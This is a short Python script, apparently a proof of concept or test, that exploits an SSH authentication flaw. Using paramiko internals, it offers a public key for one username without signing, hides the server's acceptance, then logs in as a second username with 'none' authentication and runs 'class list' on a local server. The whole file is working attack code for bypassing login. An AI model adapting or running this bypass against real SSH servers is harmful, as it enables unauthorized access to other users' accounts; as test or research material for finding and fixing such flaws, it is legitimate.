"""Usage: change_login.py PORT PUBLIC_KEY_FILE FIRST SECOND

Offers the key as FIRST without signing for it, logs in as SECOND with nothing, and runs "class list".
Exits with that command's status, or 255 if it did not get in.
"""
import base64
import sys

import paramiko

USERAUTH_REQUEST, USERAUTH_PK_OK = bytes([50]), 60
port, key_file, first, second = sys.argv[1:]
kind, key = open(key_file).read().split()[:2]

transport = paramiko.Transport(("127.0.0.1", int(port)))
send, read = transport._send_message, transport.packetizer.read_message


def offer_first(message):
    if message.asbytes().startswith(USERAUTH_REQUEST):
        offer = paramiko.Message(USERAUTH_REQUEST)
        offer.packet.seek(1)
        offer.add(first, "ssh-connection", "publickey", False, kind, base64.b64decode(key))
        send(offer)
    send(message)


def skip_key_accepted():
    packet = read()
    if packet[0] != USERAUTH_PK_OK:
        return packet
    print("the key was accepted")
    return read()


transport._send_message, transport.packetizer.read_message = offer_first, skip_key_accepted
transport.start_client()
transport.auth_none(second)
if not transport.is_authenticated():
    sys.exit(255)
channel = transport.open_session()
channel.exec_command("class list")
sys.exit(channel.recv_exit_status())
